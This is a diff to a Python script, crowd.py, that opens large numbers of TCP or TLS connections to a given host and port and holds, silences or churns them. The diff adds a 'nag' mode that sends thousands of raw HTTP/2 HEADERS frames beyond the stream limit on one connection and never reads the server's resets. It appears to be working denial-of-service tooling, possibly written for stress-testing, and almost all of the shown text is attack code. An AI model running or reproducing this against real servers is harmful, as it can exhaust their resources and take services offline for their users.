@@ -3,6 +3,7 @@
     crowd.py hold HOST PORT COUNT   over TLS; every other one asks for /large and never reads
     crowd.py mute HOST PORT COUNT   TCP alone, saying nothing
     crowd.py churn HOST PORT COUNT  one after another in clear text, each fetching /small
+    crowd.py nag HOST PORT COUNT    one in clear text, with COUNT requests and no reading
 
 The first two print "held N" whenever the number still open changes, for a minute at most.
 """
@@ -42,6 +43,19 @@ def churn(address, count):
                 answer += connection.recv(4096) or sys.exit("closed before the answer")
 
 
+def nag(address, count):
+    """Each request past the stream limit earns a reset that is never read."""
+    with socket.socket() as connection:
+        connection.setsockopt(socket.SOL_SOCKET, socket.SO_RCVBUF, 4096)
+        connection.settimeout(10)
+        connection.connect(address)
+        connection.sendall(opening("/large"))
+        for first in range(3, 2 * count, 2000):
+            connection.sendall(b"".join(
+                b"\0\0\6\1\4" + struct.pack("!I", stream) + b"\x83\x86\x84\1\1x"
+                for stream in range(first, first + 2000, 2)))
+
+
 def hold(address, count, speak):
     context = ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT)
     context.check_hostname, context.verify_mode = False, ssl.CERT_NONE
@@ -70,5 +84,7 @@ if __name__ == "__main__":
     resource.setrlimit(resource.RLIMIT_NOFILE, (resource.getrlimit(resource.RLIMIT_NOFILE)[1],) * 2)
     if mode == "churn":
         churn((host, int(port)), int(total))
+    elif mode == "nag":
+        nag((host, int(port)), int(total))
     else:
         hold((host, int(port)), int(total), mode == "hold")
